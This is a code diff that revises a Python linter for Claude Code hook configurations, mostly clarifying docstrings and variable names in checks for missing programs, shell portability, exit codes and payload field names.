     # After any test, a package's program is taken as optional. The project's own script is not.
     is_from_a_package = is_build_output(script) or SYSTEM_PROGRAM.fullmatch(str(script.path))
-    return bool(tested and is_from_a_package)
+    return bool(tested_words and is_from_a_package)
 
 
 @check(Runnable, sets_status=True, cacheable=True, repairable=True)
 def not_executable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
+    """Find a script that lacks the permission it needs: execute if run directly, or else read."""
     for script in command_line(hook).scripts:
         if not (path := script.path) or not exists(path):
             continue
@@ -12515,14 +13671,14 @@ def not_executable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def entry_without_exec_bit(workspace: Workspace, project: Project, path: str) -> GitEntry | None:
-    """Return a script's entry in git's index if it is not executable there, or else None."""
+    """Return a script's entry in git's index if that entry lacks the exec bit, or else None."""
     entry = tracked_scripts(workspace, project).get(Path(path))
-    return entry if entry and entry.mode == 0o100644 else None
+    return entry if entry and entry.mode == 0o100644 else None  # git's mode for a plain file
 
 
 @check(Runnable, cacheable=True, repairable=True)
 def not_executable_in_git(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """A script may have its exec bit here and lack it in git, and so in every clone."""
+    """Find a script that is executable on disk but not in git, and so not in other clones."""
     for script in command_line(hook).scripts:
         if not (script.is_direct and script.path and os.access(script.path, os.X_OK)):
             continue
@@ -12535,12 +13691,13 @@ def not_executable_in_git(hook: Runnable, workspace: Workspace) -> Iterator[Find
 
 @check(Hook, cacheable=True)
 def ignored_by_git(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """A committed hook whose script git ignores works on this machine alone."""
+    """Find a committed hook whose script git ignores, so that other checkouts lack the script."""
     root = hook.project.root
     if not root or not hook.is_editable or not git_checkout(root):
         return
     for path in untracked_scripts(hook, workspace):
-        code_of(hook).cached.expire()  # git takes its patterns from many files
+        # Do not cache the result: git reads ignore patterns from many files.
+        code_of(hook).cached.expire()
         if git_ignores(root, path) and tracked_under(root, str(hook.path)):
             name = os.path.relpath(path, root)
             message = f"git ignores {name}, so worktrees and clones have the hook without it"
@@ -12548,7 +13705,7 @@ def ignored_by_git(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
 
 
 def untracked_scripts(hook: Hook, workspace: Workspace) -> Iterator[str]:
-    """Yield the project's own scripts that git lacks, and that no build would bring back."""
+    """Yield the paths of a hook's scripts in the project that are neither tracked nor built."""
     for script in command_line(hook).scripts:
         path = script.path
         if not path or not is_inside(path, str(hook.project.root)) or not script.text:
@@ -12560,9 +13717,10 @@ def untracked_scripts(hook: Hook, workspace: Workspace) -> Iterator[str]:
 
 # --- Checks on scripts ---
 
+# Programs that scripts often call, and that a machine may lack.
 USUAL_PROGRAMS = ("jq", "yq", "python", "python3", "node", "rg", "gh", "uv")
 INSTALL_IT = "install it, or give its full path"
-BASHISMS = {  # each feature of bash, and a command that tests for it
+BASHISMS = {  # a feature of bash -> a command that succeeds only if the shell has the feature
     "[[": "[[ a ]]",
     "source": "source /dev/null",
     "set -o pipefail": "set -o pipefail",
@@ -12572,7 +13730,10 @@ STDIO_PATHS = ("/dev/stdin", "/dev/stdout", "/dev/stderr")
 
 @check(Runnable, sets_status=True, cacheable=True)
 def line_endings(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """A CR or a BOM spoils the #! line, and sh takes each CR for part of a word."""
+    """Find a script with CRLF line ends, or with a byte order mark (BOM) before its #! line.
+
+    Either one breaks the #! line, and sh also reads each CR as part of a word.
+    """
     for script in command_line(hook).scripts:
         first_line = script.text[:256].partition("\n")[0]
         if first_line.endswith("\r") and (script.is_direct or script.is_posix_shell):
@@ -12587,7 +13748,7 @@ def line_endings(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Runnable, sets_status=True, cacheable=True)
 def no_shebang(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """Without a #! line, sh reads a script, whatever its language."""
+    """Find a script in another language that sh would try to run, as it has no #! line."""
     line = command_line(hook)
     if not line.is_shell_form:
         return
@@ -12609,11 +13770,12 @@ def empty_script(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def assumes_program(text: str, program: str) -> bool:
-    """Whether shell text takes a program for granted: it neither looks for it nor changes PATH."""
+    """Whether shell text assumes that a program exists: no check for it, and no change to PATH."""
     name = rf"(?<![\w.-]){re.escape(program)}(?![\w.-])"
+    # `command -v jq`, `type -p jq` or `function jq`; also `which $tool`, which may mean any program
     looked_for = rf"""(command +-v|which|type|hash|function)( +-\w)* +["']?({name}|\$)"""
-    defined_or_tried = rf"{name} *(\(\)|--version|-V\b)"
-    changes_path = r"\bPATH=|(^|[;&])\s*(source|\.|eval) "
+    defined_or_tried = rf"{name} *(\(\)|--version|-V\b)"  # `jq() {` or `jq --version`
+    changes_path = r"\bPATH=|(^|[;&])\s*(source|\.|eval) "  # sourced code may set PATH
     return not re.search(f"(?m){looked_for}|{defined_or_tried}|{changes_path}", text)
 
 
@@ -12621,6 +13783,7 @@ def needs_program(text: str, program: str) -> bool:
     """Whether shell text calls a program, with nothing to fall back on."""
     steps = list(every_command(text))
     for step, following in zip_longest(steps, steps[1:]):
+        # `jq ... || python3 ...` is a fallback. `jq ... || true` is not.
         has_fallback = step.then == "||" and following and following.name not in BUILTINS
         if step.program.value == program and step.args and not has_fallback:
             return True
@@ -12632,6 +13795,7 @@ def missing_program(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
     """Look on PATH for the command's programs, each script's interpreter, and common tools."""
 
     def is_absent(program: str) -> bool:
+        """Whether the program is missing. Also makes the cached result depend on its paths."""
         cached = code_of(hook).cached
         if program.startswith("/"):
             cached.depend_on_path(program)
@@ -12652,12 +13816,12 @@ def missing_program(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def as_missing_program(program: str, finding: Finding) -> Finding:
-    """One program is one cause, whichever hooks call it."""
+    """Return a copy of a finding whose summary groups it with others about the same program."""
     return copy_with(finding, summary=f"{program} is not on PATH", is_machine_specific=True)
 
 
 def missing_in_command(hook: Runnable, is_absent: Callable[[str], bool]) -> Iterator[Finding]:
-    """Find the missing programs of the command line, unless it has a `||` to fall back on."""
+    """Report missing programs in the command line itself, unless it has a `||` fallback."""
     line = command_line(hook)
     steps = [step for step in line.steps if step.name not in BUILTINS]
     if any(step.then == "||" for step in steps[:-1]):
@@ -12672,7 +13836,7 @@ def missing_in_command(hook: Runnable, is_absent: Callable[[str], bool]) -> Iter
 
 
 def not_on_path(hook: Runnable, step: ShellCommand, is_sure: bool) -> Iterator[Finding]:
-    """Report a step whose program is missing. `is_sure` says that every firing gets that far."""
+    """Report a step whose program is missing. `is_sure` says that every firing runs the step."""
     if not assumes_program(hook.form.command, step.name):
         return
     name = "a program that it calls"
@@ -12695,32 +13859,36 @@ def missing_inside(hook: Runnable, program: str) -> Iterator[Finding]:
         if program not in text:
             continue
         if text is line.text and any(step.name == program for step in line.steps):
-            continue  # `missing_in_command` sees to the command's own steps
+            continue  # `missing_in_command` reports the command's own steps
+        # Such as `command -v jq || exit 0`: the hook silently does nothing without the program.
         gives_up = re.search(rf"(command -v|which) {program}\b.*(\|\| *exit 0|then\s+exit 0)", text)
         if (gives_up or assumes_program(text, program)) and needs_program(text, program):
             yield called_but_missing(hook, caller, program, bool(gives_up))
 
 
 def called_but_missing(hook: Runnable, caller: str, program: str, gives_up: bool) -> Finding:
-    """Report a missing program. `gives_up` says that the caller looks for it, and exits 0."""
-    cannot_read_its_input = program == "jq" and not gives_up
-    kind = broken_finding if cannot_read_its_input else warning_finding
+    """Return the finding for a missing program that `caller`, a script or the command, calls.
+
+    `gives_up` says that the caller checks for the program, and exits 0 if it is missing.
+    """
+    cannot_read_its_input = program == "jq" and not gives_up  # hooks parse the payload with jq
+    make_finding = broken_finding if cannot_read_its_input else warning_finding
     harm = harm_of_exit(hook, EXIT_SUCCESS, "" if gives_up else "not found")
     cause = f"{caller} calls {program}, which is not on PATH"
-    return as_missing_program(program, kind(cause, INSTALL_IT, harm=harm))
+    return as_missing_program(program, make_finding(cause, INSTALL_IT, harm=harm))
 
 
 @check(Runnable, sets_status=True, cacheable=True, yields_to_clean_runs=True)
 def syntax(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
     """Parse the command and its scripts with the shell or the Python that will run them."""
     parsers = parsers_of(workspace)
-    for job in shell_texts_to_parse(hook):
-        if line := fatal_line(parsers, job.shell, job.text):
-            where = f"{job.script}:{line}" if job.script else "the command"
-            fix = f"correct it; `{job.shell} -n` shows the place"
-            if job.shell != "bash" and not parsers.error_line("bash", job.text):
+    for shell_text in shell_texts_to_parse(hook):
+        if line := fatal_line(parsers, shell_text.shell, shell_text.text):
+            location = f"{shell_text.script}:{line}" if shell_text.script else "the command"
+            fix = f"correct it; `{shell_text.shell} -n` shows the place"
+            if shell_text.shell != "bash" and not parsers.error_line("bash", shell_text.text):
                 fix = "it needs bash: run it with `bash`"
-            cause = f"{where} has a syntax error under {job.shell}"
+            cause = f"{location} has a syntax error under {shell_text.shell}"
             yield broken_finding(cause, fix, harm=harm_of_exit(hook, EXIT_SHELL_ERROR))
     for script in command_line(hook).scripts:
         is_python = basename(script.reader).startswith("python")
@@ -12730,17 +13898,21 @@ def syntax(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def fatal_line(parsers: Parsers, shell: str, text: str) -> int:
-    """Return the line of a syntax error, or 0. One after a plain `exit` is never reached."""
-    line = parsers.error_line(shell, text)
-    if not line:
+    """Return the line number of a syntax error that the shell would reach, or else 0.
+
+    A shell parses as it runs, so it never reaches an error after an unconditional `exit`.
+    """
+    line_number = parsers.error_line(shell, text)
+    if not line_number:
         return 0
     up_to_exit = re.match(r"(?s).*?\nexit\b[^\n]*\n", text)
     if up_to_exit and not parsers.error_line(shell, up_to_exit[0]):
         return 0
-    return line
+    return line_number
 
 
 def bashisms_in(words: list[Word]) -> Iterator[str]:
+    """Yield the key in BASHISMS of each bash feature that these shell words use."""
     for step in commands_in(words):
         if step.name == "set" and "pipefail" in map(attrgetter("value"), step.args):
             yield "set -o pipefail"
@@ -12750,19 +13922,24 @@ def bashisms_in(words: list[Word]) -> Iterator[str]:
 
 @check(Runnable, sets_status=True, cacheable=True, yields_to_clean_runs=True)
 def bashism(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """The client runs a command with /bin/sh, which may not be bash."""
-    for where, text in command_line(hook).shell_texts(("sh", "dash")).items():
-        is_careful = re.search(r"BASH_VERSION|exec bash|pipefail\)", text)
-        if re.search(r"\[\[ |source |pipefail|&>", text) and not is_careful:
-            yield from bashism_findings(hook, where, shell_words(text, {}))
+    """Find bash features in text that sh runs. Claude Code uses /bin/sh, which may not be bash."""
+    for script_name, text in command_line(hook).shell_texts(("sh", "dash")).items():
+        # The text tests for bash, restarts under bash, or tries `(set -o pipefail)` in a subshell.
+        detects_shell = re.search(r"BASH_VERSION|exec bash|pipefail\)", text)
+        if re.search(r"\[\[ |source |pipefail|&>", text) and not detects_shell:
+            yield from bashism_findings(hook, script_name, shell_words(text, {}))
 
 
 def bashism_findings(hook: Runnable, where: str, words: list[Word]) -> Iterator[Finding]:
-    for used in bashisms_in(words):
-        if not sh_accepts(BASHISMS[used]):
-            status = EXIT_SHELL_ERROR if used.startswith("set") else EXIT_NOT_FOUND
+    """Report the first bash feature in `words` that this machine's /bin/sh lacks.
+
+    `where` names the text for the message: a script, or "the command".
+    """
+    for feature in bashisms_in(words):
+        if not sh_accepts(BASHISMS[feature]):
+            status = EXIT_SHELL_ERROR if feature.startswith("set") else EXIT_NOT_FOUND
             harm = harm_of_exit(hook, status)
-            cause = f"{where} uses `{used}`, which /bin/sh lacks here"
+            cause = f"{where} uses `{feature}`, which /bin/sh lacks here"
             yield broken_finding(cause, "run it with `bash`", harm=harm)
             return
     redirects_both = any(word.is_operator and word.value == "&>" for word in words)
@@ -12773,19 +13950,23 @@ def bashism_findings(hook: Runnable, where: str, words: list[Word]) -> Iterator[
 
 
 def opened_in(text: str, depth: int = 1) -> Iterator[str]:
-    """Yield the words that shell text may open as files."""
+    """Yield the words that shell text may open as files, to `depth` levels of `$(...)`."""
     words = shell_words(text, {})
     for word, following in zip(words, words[1:]):
         if word.value in ("<", ">", ">>", "cat", "tee"):
             yield following.value
     if depth:
         for word in words:
-            for inner in word.nested:
-                yield from opened_in(inner, depth - 1)
+            for substitution in word.nested:
+                yield from opened_in(substitution, depth - 1)
 
 
 @check(Runnable, cacheable=True)
 def stdio_path(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
+    """Find a hook that opens /dev/stdin, /dev/stdout or /dev/stderr.
+
+    Claude Code gives a hook sockets as its streams, and Linux cannot open a socket by such a path.
+    """
     line = command_line(hook)
     if sys.platform != "linux" or not line.mentions("/dev/std"):
         return
@@ -12801,13 +13982,16 @@ def stdio_path(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 def place_in_scripts(hook: Runnable, pattern: str) -> str:
     """Return ", in SCRIPT:LINE" for the first match, or "" if no script has one."""
     for script in command_line(hook).scripts:
-        if found := re.search(pattern, script.text):
-            line = script.text.count("\n", 0, found.start()) + 1
-            return f", in {script}:{line}"
+        if match := re.search(pattern, script.text):
+            line_number = script.text.count("\n", 0, match.start()) + 1
+            return f", in {script}:{line_number}"
     return ""
 
 
+# The events on which hooks are commonly written to block.
 GATE_EVENTS = ("PreToolUse", "UserPromptSubmit", "TaskCompleted", *STOP_EVENTS)
+# Signs that a hook may refuse in a way that works: exit code 2, a JSON decision, a computed exit
+# code, or a sourced file.
 MAY_REFUSE_PROPERLY = r"""(?ix) (exit|return|exitCode[ ]*=) [ (]* 2\b | decision
     | \bexit ([ ]+"?\$ | \((?![01]\)))  # a status that is computed
     | \n\s*(source|\.)[ ]"""
@@ -12815,7 +13999,10 @@ MAY_REFUSE_PROPERLY = r"""(?ix) (exit|return|exitCode[ ]*=) [ (]* 2\b | decision
 
 @check(Hook, sets_status=True, cacheable=True, stops_guard=True)
 def exit_1(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """Only exit 2 blocks. The client takes exit 1 for an error of the hook's, and goes on."""
+    """Find a hook that tries to refuse with exit 1.
+
+    Only exit 2 blocks. Claude Code treats exit 1 as an error in the hook, and continues.
+    """
     if hook.event not in GATE_EVENTS or not command_line(hook).says_no_with_exit_1():
         return
     if hook.judge(Result(1)).effect == "block":  # as with "onFailure": "block"
@@ -12826,39 +14013,46 @@ def exit_1(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
         yield suspect_finding(f"it refuses with exit 1, which blocks nothing: {outcome}", fix)
 
 
-# A message about the hook's own arguments, and the exit straight after it.
+# A usage message with `exit 2` straight after it, such as `echo "Usage: x FILE"; exit 2`.
+# Line 1 of the pattern: the word "usage" or "show_usage" at the start of a statement or a string.
+# Line 2: an optional `() {` of a shell function, up to 200 characters, and then the exit.
 USAGE_ERROR = re.compile(
     r"""(?imx) (?: ^ | echo[ ] | then[ ] | ["'({;&|] ) [ \t]* (?:\w+_)? usage\b (?![ ]of\b)
     (?: \(\) \s* \{ \s* )? (?:(?!exit).){,200} [;\n] \s* (?:sys\.|process\.)? exit [ (]+ 2\b"""
 )
-READS_ARGUMENTS = re.compile(r"\$\{?[#1]|getopts|argv")
+READS_ARGUMENTS = re.compile(r"\$\{?[#1]|getopts|argv")  # $#, $1, getopts or argv
 
 
 def without_usage_errors(code: str) -> str:
-    """Drop the exits for wrong arguments. In a script that reads none, "usage" is another word."""
+    """Remove each usage message and its `exit 2` from code, so that neither seems a refusal.
+
+    Code that reads no arguments is returned unchanged: "usage" means something else there.
+    """
     return USAGE_ERROR.sub("", code) if READS_ARGUMENTS.search(code) else code
 
 
 @check(Hook, sets_status=True, cacheable=True)
 def lost_status(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
-    """`guard.sh || true` turns the guard's exit 2 into 0."""
+    """Find a command that discards its guard's exit 2, as `guard.sh || true` does."""
     line = command_line(hook)
-    ending = re.search(r"(\|\||;) *(true|:|exit 0) *;?\s*\Z", line.text)  # such as `|| true`
-    if hook.event != "PreToolUse" or not ending:
+    suffix = re.search(r"(\|\||;) *(true|:|exit 0) *;?\s*\Z", line.text)  # such as `|| true`
+    if hook.event != "PreToolUse" or not suffix:
         return
-    if re.search(r"\$\?|\bexit 2", line.text):  # the command may pass the status on itself
+    if re.search(r"\$\?|\bexit 2", line.text):  # the command may forward the exit code itself
         return
-    if re.search("(?i)decision", code_of(hook).full_text):  # a JSON answer needs no status
+    if re.search("(?i)decision", code_of(hook).full_text):  # a JSON decision needs no exit 2
         return
     for script in line.scripts:
         code = without_usage_errors(script.text)
         exits_2 = not script.step.is_sourcing and re.search(r"exit[ (]+2\b", code)
         if exits_2 and status_after(line, script.step, 2) == 0:
             cause = f"{script} refuses with exit 2, but the command ends with 0 all the same"
-            yield suspect_finding(cause, f"remove `{ending[0].strip()}`", harm=Harm.GUARD_OFF)
+            yield suspect_finding(cause, f"remove `{suffix[0].strip()}`", harm=Harm.GUARD_OFF)
 
 
+# Matches "permissionDecision": "deny", with any quoting, escaped or not.
 DENIES_IN_JSON = r"""permissionDecision\\?["']? *: *\\?["']deny"""
+# Signs that the deny may work after all, perhaps through code that we have not read.
 MAY_DENY_PROPERLY = r"""(?x) hookEventName | exit[ (]+2
     | \n\s*(source|\.)[ ]                                        # a sourced file may answer
     | (require\(|from[ ])["']\.                                  # so may its own JavaScript module
@@ -12868,7 +14062,7 @@ MAY_DENY_PROPERLY = r"""(?x) hookEventName | exit[ (]+2
 
 @check(Runnable, sets_status=True, cacheable=True)
 def lost_deny(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """The client discards a `hookSpecificOutput` that has no `hookEventName`."""
+    """Find a JSON deny without `hookEventName`. Claude Code discards such an answer."""
     line = command_line(hook)
     if hook.event != "PreToolUse" or not line.mentions(DENIES_IN_JSON):
         return
@@ -12882,7 +14076,7 @@ def lost_deny(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 # --- Checks on input ---
 # Whether a hook looks for its input where the client puts it.
 
-MISTAKEN_FIELDS = {  # each field, with the names that people write for it
+MISTAKEN_FIELDS = {  # a payload field -> the wrong names that people use for it, space-separated
     "tool_input": "args arguments command file_path input parameters params tool_args",
     "tool_name": "name tool",
     "tool_response": "output response result tool_output tool_result",
@@ -12895,18 +14089,22 @@ MISTAKEN_FIELDS = {  # each field, with the names that people write for it
 }
 # A variable that starts in lower case, and that its author may expect to be filled in: $filePath.
 PLACEHOLDER = re.compile(r"(?=[a-z])\w*(?i:file|path|command|tool|input|prompt|arg|message)\w*")
-VARIABLE_READ = re.compile(  # a variable read with no default, in any language
+# Captures NAME from $NAME, ${NAME}, environ["NAME"], getenv("NAME") or process.env.NAME.
+VARIABLE_READ = re.compile(  # but not from ${NAME:-default}
     r"""(?:\$\{?|environ(?:\.get\(|\[)["']|getenv\(["']|process\.env\.)(\w+)\b(?!:?[-=][^}])"""
 )
 PROGRAM_READS_INPUT = re.compile(r"stdin|STDIN|readFileSync\(0|\binput\(\)")
-# The most operands with which each program still reads stdin. One more would name a file.
+# A program -> the most operands with which it still reads stdin; one more would name a file.
+# 99 stands for any number.
 INPUT_READERS = {"cat": 0, "head": 1, "jq": 1, "grep": 1, "read": 99, "tee": 99, "xargs": 99}
 # A call of jq. One of the three groups has its filter: in single quotes, in double quotes, or bare.
 JQ = r"""\bjq(?: +-[-a-zA-Z]+)* +(?:'([^']*)'|"((?:\\.|[^"\\])*)"|(\.[\w.]+))"""
-SHELL_PAYLOAD_VARIABLES = re.compile(  # the variables that are given the payload's text
+SHELL_PAYLOAD_VARIABLES = re.compile(  # captures NAME from `NAME=$(cat)` or `read -r NAME`
     r"""(?m)\b(\w+)="?\$\(cat(?: -| /dev/stdin)?(?: 2>[^)]*)?\)|^ *read -r (\w+) *(?:;|$)"""
 )
-PROGRAM_PAYLOAD_VARIABLES = re.compile(  # the same, in Python and JavaScript
+# Captures NAME from `NAME = sys.stdin.read()`, `NAME = fs.readFileSync(0)`, or
+# `stdin.on("data", chunk => NAME += chunk)`.
+PROGRAM_PAYLOAD_VARIABLES = re.compile(
     r"""(?x) \b(\w+)[ ]*=[ ]*(?:sys\.stdin\.read\(\)|[\w.()'"]*readFileSync\(0)
     | stdin\.on\(.data.[^+]{0,60}\b(\w+)[ ]*\+="""
 )
@@ -12917,7 +14115,7 @@ PARSED_INPUT = (  # such as json.load(sys.stdin). {raw} stands for the variables
 
 
 def reads_its_input(text: HookText) -> bool:
-    """Whether a text reads the payload from stdin. A step after a pipe reads the pipe."""
+    """Whether a command or script reads the payload from stdin. A piped step reads the pipe."""
     if not text.is_shell:
         return bool(PROGRAM_READS_INPUT.search(text.code))
     is_piped = False
@@ -12931,9 +14129,9 @@ def reads_its_input(text: HookText) -> bool:
 def takes_stdin(step: ShellCommand) -> bool:
     """Whether a command reads stdin: `jq .a` does, and `jq .a FILE` and `cat <FILE` do not."""
     step_end = step.program.start + len(step.text)
-    rest = step.program.source[step_end:].lstrip()
-    if rest.startswith("<"):
-        return rest.lstrip("< ").startswith("/dev/stdin")
+    text_after = step.program.source[step_end:].lstrip()
+    if text_after.startswith("<"):  # stdin is redirected
+        return text_after.lstrip("< ").startswith("/dev/stdin")
     operands = [word for word in step.args if not word.value.startswith("-")]
     if step.name in INPUT_READERS and len(operands) <= INPUT_READERS[step.name]:
         return True
@@ -12948,9 +14146,10 @@ def is_assigned(name: str, code: str) -> bool:
 
 
 def mistaken_variables(hook: Runnable) -> list[str]:
-    """List the variables used that the client is often thought to set, such as ${file}."""
+    """List the variables that a hook uses as if Claude Code set them, such as ${file}."""
     line = command_line(hook)
     names: list[str] = []
+    # A quick filter: every match of MISTAKEN_VARIABLE has one of these words.
     if line.mentions("TOOL_|CLAUDE_(?!PROJECT_DIR)"):
         names += filter(MISTAKEN_VARIABLE.fullmatch, VARIABLE_READ.findall(line.code))
     names += [use.name for use in uses_in(line.words) if PLACEHOLDER.fullmatch(use.name)]
@@ -12959,7 +14158,10 @@ def mistaken_variables(hook: Runnable) -> list[str]:
 
 @check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
 def unknown_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """The client passes a call on stdin, and never in variables such as $TOOL_INPUT."""
+    """Find a hook that expects its input in a variable that nothing sets, such as $TOOL_INPUT.
+
+    Claude Code passes the payload on stdin.
+    """
     for name in mistaken_variables(hook):
         if name in workspace.inventory.merged(hook.project, "env") or name in os.environ:
             continue
@@ -12975,31 +14177,31 @@ def unknown_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
 
 
 def jq_filters(code: str) -> Iterator[str]:
-    """Find the jq filters that are surely applied to the payload."""
-    reading = "\n".join(line for line in code.split("\n") if "$(cat" in line or "read -r" in line)
-    variables = [
-        from_cat or from_read for from_cat, from_read in SHELL_PAYLOAD_VARIABLES.findall(reading)
-    ]
+    """Yield the jq filters that shell code surely applies to the payload."""
+    lines = code.split("\n")
+    stdin_lines = "\n".join(line for line in lines if "$(cat" in line or "read -r" in line)
+    assignments = SHELL_PAYLOAD_VARIABLES.findall(stdin_lines)
+    variables = [from_cat or from_read for from_cat, from_read in assignments]
     if variables:
         payload = rf"""["']?\$\{{?(?:{"|".join(variables)})\b\}}?["']?"""  # "$INPUT"
-        piped_in = rf"{payload} *\| *{JQ}"
-        given_as_string = rf"{JQ} *<<< *{payload}"
+        piped_in = rf"{payload} *\| *{JQ}"  # echo "$INPUT" | jq FILTER
+        given_as_string = rf"{JQ} *<<< *{payload}"  # jq FILTER <<< "$INPUT"
         for pattern in (piped_in, given_as_string):
-            yield from map("".join, re.findall(pattern, code))
+            yield from map("".join, re.findall(pattern, code))  # only one group is not empty
         return
     # Otherwise the first jq with no file to read has the payload, unless a pipe feeds it.
-    if first := re.search(rf"(?m)(\|\s*)?{JQ} *(?=[|;)>&]|2>|$)", code):
-        pipe, *spellings = first.groups("")
+    if first_call := re.search(rf"(?m)(\|\s*)?{JQ} *(?=[|;)>&]|2>|$)", code):
+        pipe, *filter_groups = first_call.groups("")
         if not pipe:
-            yield "".join(spellings)
+            yield "".join(filter_groups)
 
 
 def fields_read(code: str) -> Iterator[str]:
-    """Yield the top-level fields that a text surely reads from the payload."""
+    """Yield the top-level payload fields that shell, Python or JavaScript code surely reads."""
     if "jq " in code:
-        for text in jq_filters(code):
-            without_strings = re.sub(r'\\?"[^"]*"', "", text)
-            first_stage = without_strings.partition("|")[0]  # a later one gets other input
+        for jq_filter in jq_filters(code):
+            without_strings = re.sub(r'\\?"[^"]*"', "", jq_filter)
+            first_stage = without_strings.partition("|")[0]  # later stages do not get the payload
             # Only the first name of each path: ".a.b // .c" gives a and c.
             yield from re.findall(r"(?<![\w\]).?$])\.([A-Za-z_]\w*)", first_stage)
     if "json.load" in code or "JSON.parse" in code:
@@ -13009,56 +14211,63 @@ def fields_read(code: str) -> Iterator[str]:
 def fields_read_by_program(code: str) -> Iterator[str]:
     """Yield the fields that Python or JavaScript reads from the parsed payload."""
     lines = code.split("\n")
-    reading = "\n".join(line for line in lines if PROGRAM_READS_INPUT.search(line))
-    parsing = "\n".join(line for line in lines if "json.load" in line or "JSON.parse" in line)
-    if "stdin.on" in reading:  # a callback gathers the text on later lines
-        reading = code
-    text_variables = map("".join, PROGRAM_PAYLOAD_VARIABLES.findall(reading))
-    any_text_variable = "|".join(text_variables) or "(?!)"  # which matches nothing
-    parsed = PARSED_INPUT.replace("{raw}", any_text_variable)
-    payload_variables = re.findall(rf"\b(\w+) *= *{parsed}(?![.\[])", parsing)
+    stdin_lines = "\n".join(line for line in lines if PROGRAM_READS_INPUT.search(line))
+    parse_lines = "\n".join(line for line in lines if "json.load" in line or "JSON.parse" in line)
+    if "stdin.on" in stdin_lines:  # a callback gathers the text on later lines
+        stdin_lines = code
+    text_variables = map("".join, PROGRAM_PAYLOAD_VARIABLES.findall(stdin_lines))
+    any_text_variable = "|".join(text_variables) or "(?!)"  # (?!) never matches
+    parse_call = PARSED_INPUT.replace("{raw}", any_text_variable)
+    # `data = json.load(sys.stdin)`, but not `x = json.load(sys.stdin)["a"]`.
+    payload_variables = re.findall(rf"\b(\w+) *= *{parse_call}(?![.\[])", parse_lines)
     # Any expression that stands for the parsed payload.
-    holder = "|".join([parsed, *(rf"\b{name}" for name in payload_variables)])
+    payload = "|".join([parse_call, *(rf"\b{name}" for name in payload_variables)])
     access = r"""(?:\.get\(["']|\[["']|\??\.(?!\w+\())(\w+)\b"""  # .get("a"), ["a"], .a or ?.a
-    is_not_assigned = r"""(?!(?:["']\])? *=[^=])"""
-    yield from re.findall(f"(?:{holder}){access}{is_not_assigned}", code)
-    destructuring = rf"\{{([\w, ]+)\}} *= *(?:{holder})(?![\w.\[])"  # {a, b} = payload
-    for taken_apart in re.findall(destructuring, code):
-        yield from taken_apart.replace(",", " ").split()
+    is_not_assigned = r"""(?!(?:["']\])? *=[^=])"""  # payload["a"] = 1 is not a read
+    yield from re.findall(f"(?:{payload}){access}{is_not_assigned}", code)
+    destructuring = rf"\{{([\w, ]+)\}} *= *(?:{payload})(?![\w.\[])"  # {a, b} = payload
+    for field_list in re.findall(destructuring, code):
+        yield from field_list.replace(",", " ").split()
 
 
 def field_meant(name: str, sent: list[str]) -> str | None:
-    """Guess which field a wrong name stands for: "toolName" and "tool" both give "tool_name"."""
+    """Return the field in `sent` that a wrong name probably stands for, or None.
+
+    "toolName" and "tool" both give "tool_name".
+    """
     snake_case = re.sub(r"(?<=[a-z])[A-Z]", r"_\g<0>", name).lower()
-    for right in sent:
-        if snake_case == right or snake_case in MISTAKEN_FIELDS.get(right, "").split():
-            return right
+    for sent_field in sent:
+        if snake_case == sent_field or snake_case in MISTAKEN_FIELDS.get(sent_field, "").split():
+            return sent_field
     return None
 
 
 @check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
 def unknown_field(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
-    """Find a read of a field that the event lacks, unless the right one is read too."""
+    """Find a read of a field that the event's payload lacks, unless the right one is read too."""
     if hook.event not in OWN_PAYLOADS:
         return
     code = command_line(hook).code
-    sent = f"{OWN_PAYLOADS[hook.event]} {COMMON_PAYLOAD}".split()
+    sent_fields = f"{OWN_PAYLOADS[hook.event]} {COMMON_PAYLOAD}".split()
     for name in unique(fields_read(code)):
-        right = name not in sent and field_meant(name, sent)
-        if right and not re.search(rf"""[."']{right}\b""", code_of(hook).full_text):
+        intended = name not in sent_fields and field_meant(name, sent_fields)
+        if intended and not re.search(rf"""[."']{intended}\b""", code_of(hook).full_text):
             cause = f"it reads .{name}, which {hook.event} never sends"
-            fix = f"read .{right}" + place_in_scripts(hook, rf"""[."'{{, ]{name}\b""")
+            fix = f"read .{intended}" + place_in_scripts(hook, rf"""[."'{{, ]{name}\b""")
             yield suspect_finding(cause, fix, harm=harm_of(hook, "pass"))
     if "tool_name" in code:
         yield from old_tool_names(hook, code)
 
 
 def old_tool_names(hook: Runnable, code: str) -> Iterator[Finding]:
-    """A matcher may use a tool's old name, but the payload always has the new one."""
+    """Report code that compares the payload's tool name with an old name, such as "Task".
+
+    A matcher may use a tool's old name, but the payload always has the new name.
+    """
 
     def tests_for(tool: str) -> bool:
-        compared = rf"""(=|\bcase|\bin\b.*) *["']?{tool}\b"""
-        as_a_label = rf"""[\s|]["']?{tool}["']?[|)]"""
+        compared = rf"""(=|\bcase|\bin\b.*) *["']?{tool}\b"""  # == "Task", or in ("Task", ...)
+        as_a_label = rf"""[\s|]["']?{tool}["']?[|)]"""  # Task) in a shell `case`
         return tool in code and bool(re.search(f"{compared}|{as_a_label}", code))
 
     for tool, aliases in TOOL_ALIASES.items():
